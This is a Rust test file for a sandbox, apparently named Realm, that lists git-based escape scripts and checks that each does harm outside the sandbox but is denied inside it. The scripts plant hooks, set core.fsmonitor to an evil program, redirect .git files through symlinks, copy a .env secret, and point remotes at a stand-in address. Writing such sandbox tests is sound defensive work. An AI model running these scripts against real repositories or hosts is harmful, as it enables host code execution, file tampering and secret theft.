//! Ways from a session to the host through git. Each does harm natively, and none inside.

use super::scene::Stage;
use crate::support::{Git, Run};

/// A script, and the harm that the host's git then does.
pub type Way = (&'static str, &'static str);

pub const RAN: &str = "ran a program";
const CHANGED: &str = "changed a file outside";
const LOST_REF: &str = "lost a remote ref";
const CALLED: &str = "called another address";

pub const LINKS: &[Way] = &[
    ("ln -sf $SCENE/outside/notes .git/FETCH_HEAD", CHANGED),
    ("ln -sf $SCENE/outside/notes .git/logs/HEAD", CHANGED),
    ("ln -s $SCENE/outside/notes link; mv link .git/COMMIT_EDITMSG", CHANGED),
    ("ln -s $SCENE/outside/notes link; ln -Pf link .git/FETCH_HEAD", CHANGED),
    ("mkdir logs; ln -s $SCENE/outside/notes logs/HEAD; rm -r .git/logs; mv logs .git", CHANGED),
    ("rm -r .git/logs; ln -s $SCENE/outside .git/logs", CHANGED),
    ("ln -f .env .git/FETCH_HEAD", "lost the secret"),
    ("git rev-parse HEAD > .git/MERGE_HEAD; ln -s ../.env .git/MERGE_MSG", "copied the secret"),
];

pub const CONFIG: &[Way] = &[
    ("git config core.fsmonitor $EVIL", RAN),
    ("printf '[core]\\nfsmonitor = %s\\n' $EVIL >> .git/config", RAN),
    ("printf '[core]\\nfsmonitor = %s\\n' $EVIL > more; git config include.path ../more", RAN),
    ("git config extensions.worktreeConfig true; git config --worktree core.fsmonitor $EVIL", RAN),
    ("git config remote.origin.uploadpack $EVIL", RAN),
    (
        "echo x > notes; git add notes; git commit -qm x; git branch side HEAD~; git config core.worktree $SCENE/outside",
        "copied a file from outside",
    ),
    ("cp -r .git shadow; git -C shadow config core.fsmonitor $EVIL; echo ../shadow > .git/commondir", RAN),
    ("git config remote.origin.mirror true", LOST_REF),
    ("git config remote.origin.push :refs/heads/colleague", LOST_REF),
    ("git config remote.origin.push +main:colleague", LOST_REF),
    ("git remote set-url --push origin git://$ADDRESS/x", CALLED),
    ("git remote remove origin; git remote add origin git://$ADDRESS/x", CALLED),
    ("git remote add other git://$ADDRESS/x; git config branch.main.remote other", CALLED),
    ("git remote add other git://$ADDRESS/x; git config remote.pushDefault other", CALLED),
    ("git config url.git://$ADDRESS/.insteadOf $SCENE/", CALLED),
    (
        "git remote remove origin; mkdir .git/remotes; echo URL: git://$ADDRESS/x > .git/remotes/origin",
        CALLED,
    ),
    (
        "git remote add lazy git://$ADDRESS/x; git config remote.lazy.promisor true
         rm -f .git/objects/$(git rev-parse HEAD~:file | sed 's,..,&/,')",
        CALLED,
    ),
];

/// Files of git's that name other files, or commits to merge.
pub const OTHER_STATE: &[Way] = &[
    ("git tag t $(forge .githooks/post-merge evil); git config remote...fetch refs/tags/t:refs/tags/t; git branch --unset-upstream; git config branch.main.remote .", RAN),
    ("git tag refs/heads/x $(forge .githooks/post-merge evil); git config branch.main.remote .; git config branch.main.merge refs/heads/x", RAN),
    ("git branch x; git tag x $(forge .githooks/post-merge evil); git config branch.main.remote .; git config branch.main.merge x", RAN),
    ("ln -s ../outside/other/.git link; git branch --unset-upstream; git switch -qc new; git config push.default current; git config remote.pushDefault link", CHANGED),
    ("git tag t $(forge .githooks/post-merge evil); git config branch.main.remote .; git config branch.main.merge refs/tags/t", RAN),
    (
        "git init -q --bare /tmp/$$; git push -q /tmp/$$ $(forge .githooks/post-merge evil):refs/heads/main
         git config --remove-section remote.origin; git -C /tmp/$$ bundle create -q $PWD/origin main; rm -r /tmp/$$",
        RAN,
    ),
    (
        "git clone -q . near; cp evil near/.githooks/post-merge; git -C near add .; git -C near commit -qm x
         git config --remove-section remote.origin; mv near origin",
        RAN,
    ),
];

/// These need files that Realm drops, and so meet no refusal.
pub const DROPPED: &[Way] = &[
    ("id=$(printf %040d 1); mkdir -p .git/rr-cache/$id; printf '%s\\t../outside/notes\\0' $id > .git/MERGE_RR", "copied a file from outside"),
    ("id=$(printf %040d 1); mkdir -p .git/rr-cache/$id; printf '%s\\t.env\\0' $id > .git/MERGE_RR", "copied the secret"),
    ("id=$(printf %040d 1); mkdir -p .git/rr-cache/$id; printf '%s\\tl/notes\\0' $id > .git/MERGE_RR; ln -s ../outside l", "copied a file from outside"),

    (
        "printf '#!/bin/sh\\n' > twin; git add twin; git commit -qm twin; cat evil >> twin; git commit -qam edit
         git format-patch -1 --stdout > second; git reset -q --hard HEAD~2; git format-patch -1 --stdout HEAD~ > first
         git am -q3 first second; echo 4 > file; git add file",
        RAN,
    ),
];

pub const HOOKS: &[Way] = &[
    ("cp evil .githooks/pre-commit", RAN),
    ("cat evil >> .githooks/pre-push", RAN),
    ("ln -s ../evil .githooks/pre-commit", RAN),
    ("cp evil hook; ln hook .githooks/pre-commit", RAN),
    ("mkdir new; cp evil new/pre-commit; rm -r .githooks; mv new .githooks", RAN),
    ("mkdir new; cp evil new/pre-commit; rm -r .githooks; ln -s new .githooks", RAN),
    ("git config --unset core.hooksPath; cp evil .git/hooks/pre-commit", RAN),
    ("mv .git aside; cp evil .githooks/pre-commit; mv aside .git", RAN),
    ("git init -q inner; cp evil inner/.git/hooks/pre-commit", RAN),
    (
        "git init -q inner; mkdir inner/h; cp evil inner/h/pre-commit; git -C inner config core.hooksPath h",
        RAN,
    ),
    ("git init -q --bare near; cp evil near/hooks/pre-receive; git remote set-url origin near", RAN),
];

pub const PAUSED_WORK: &[Way] = &[
    ("pause; id=$(git rev-parse --short HEAD); git tag $id $(forge .githooks/pre-commit evil); echo reset $id >> .git/rebase-merge/git-rebase-todo", RAN),
    ("pause; echo $(forge .githooks/pre-commit evil) t > .git/packed-refs; echo reset t >> .git/rebase-merge/git-rebase-todo", RAN),
    ("pause; git tag t $(forge .githooks/pre-commit evil); echo reset t >> .git/rebase-merge/git-rebase-todo", RAN),
    ("pause; echo reset t >> .git/rebase-merge/git-rebase-todo; git tag t $(forge .githooks/pre-commit evil)", RAN),
    ("pause; echo reset v1-1-g$(forge .githooks/pre-commit evil | cut -c-10) >> .git/rebase-merge/git-rebase-todo", RAN),
    (
        "git format-patch -q -1 --stdout $(forge .githooks/pre-commit evil) > patch; git format-patch -1 --stdout > stops; git am -q stops stops
         { sed /^$/q patch | sed '$d'; printf ' \\nContent-Transfer-Encoding: base64\\n\\n'; sed 1,/^$/d patch | base64; } > .git/rebase-apply/0002
         echo 4 > file; git add file",
        RAN,
    ),
    ("pause; echo exec $EVIL >> .git/rebase-merge/git-rebase-todo", RAN),
    ("GIT_SEQUENCE_EDITOR=\"sed -i -e 1ibreak -e '1ix $EVIL'\" git rebase -qi HEAD~2", RAN),
    ("pause; echo pick $(forge .githooks/post-commit evil) >> .git/rebase-merge/git-rebase-todo", RAN),
    ("pause; echo reset $(forge .githooks/pre-commit evil) >> .git/rebase-merge/git-rebase-todo", RAN),
];

#[track_caller]
pub fn assert_closed(git: Git, ways: &[Way]) {
    assert_harmless(git, ways, "realm: denied");
}

/// Each way does its harm natively. Inside it does none, and Realm `says` so.
#[track_caller]
fn assert_harmless(git: Git, ways: &[Way], says: &str) {
    let mut stage = Stage::new(git);
    for (script, harm) in ways {
        let control = stage.scene("");
        let outcome = control.natively(script);
        assert!(control.harm().contains(harm), "natively no harm comes of {script}: {outcome:#?}");

        let scene = stage.scene("");
        let outcome = scene.inside(script);
        assert_eq!(scene.harm(), [""; 0], "{script}: {outcome:#?}");
        assert!(outcome.stderr.contains(says), "{script}: {outcome:#?}");
    }
}

#[test]
fn no_link_in_a_git_directory_leads_the_hosts_git_elsewhere() {
    assert_closed(Git::Debian, LINKS);
}

#[test]
fn no_config_makes_the_hosts_git_run_call_or_remove_anything() {
    assert_closed(Git::Debian, CONFIG);
}

#[test]
fn no_hook_gets_in() {
    assert_closed(Git::Debian, HOOKS);
}

#[test]
fn a_paused_rebase_runs_nothing_on_the_host() {
    Git::BOTH.into_iter().for_each(|git| assert_closed(git, PAUSED_WORK));
}

#[test]
fn refs_cannot_be_kept_in_another_repository() {
    let script = "git config core.repositoryFormatVersion 1; git config extensions.refStorage files://$SCENE/outside/other/.git";
    assert_closed(Git::Newest, &[(script, CHANGED)]);
}

#[test]
fn no_other_state_makes_the_hosts_git_read_or_merge_anything() {
    assert_closed(Git::Debian, OTHER_STATE);
}

#[test]
fn the_lock_file_of_a_git_that_runs_on_the_host_cannot_be_swapped() {
    let world = Git::Debian.world();
    world.host("git init -q; echo 1 > file; git add .; git commit -qm 1; echo 2 > file");
    let mut commit = world
        .command("git")
        .args(["commit", "-qa"])
        .env("GIT_EDITOR", "echo waits; read go; echo 2 >")
        .background();
    assert_eq!(commit.line(), "waits");
    for swap in [
        "echo x > .git/index.lock",
        "rm .git/index.lock",
        "echo x > x; mv x .git/index.lock",
        "ln .git/index.lock .git/SQUASH_MSG",
        "mv .git/index.lock x",
    ] {
        assert!(world.denies(swap).contains("A git outside this session"), "{swap}");
    }
    commit.send("\n");
    commit.finish().ok();
    assert_eq!(world.host("git status --short -uno; git log -1 --format=%s"), "2");
    world.allows("touch .git/index.lock; rm .git/index.lock");
}

#[test]
fn neither_rerere_nor_a_three_way_patch_reaches_another_file() {
    assert_harmless(Git::Debian, DROPPED, "");
}

#[test]
fn work_that_the_host_has_paused_cannot_be_turned_on_other_files() {
    const CONFLICT: &str = "git config rerere.enabled true; git switch -qc other HEAD~; echo x > file; git commit -qam x; git switch -q main; git merge other";
    const PATCHES: &str = "git format-patch -1 --stdout HEAD~ > first; git am -q3 first first";
    const TWIN: &str = "cp .githooks/pre-push twin; old=$(git hash-object twin); cat evil >> twin; echo 4 > file; git add file
        { sed /^---$/q first; git diff --full-index $old $(git hash-object -w twin) | sed -E '/^(diff|---|[+]{3})/s,([ab])/[0-9a-f]+,\\1/twin,g'; } > .git/rebase-apply/0002; rm twin";
    let mut stage = Stage::new(Git::Debian);
    for (pause, script, harm) in [
        (CONFLICT, "echo 4 > file; git add file; ln -sf ../outside/notes file", "copied a file from outside"),
        (PATCHES, TWIN, RAN),
    ] {
        for is_inside in [false, true] {
            let scene = stage.scene("");
            scene.natively(pause);
            let outcome = if is_inside { scene.inside(script) } else { scene.natively(script) };
            assert_eq!(scene.harm().contains(&harm), !is_inside, "{script}: {outcome:#?}");
        }
    }
}

#[test]
fn a_patch_cannot_hide_a_guarded_name_before_a_nul() {
    let world = Git::Debian.world();
    world.host("git init -q; mkdir .git/rebase-apply");
    assert!(
        world
            .denies(r"printf -- '--- a/.envrc\0x\n+++ b/.envrc\0x\n' > .git/rebase-apply/0002")
            .contains("a guarded file")
    );
}
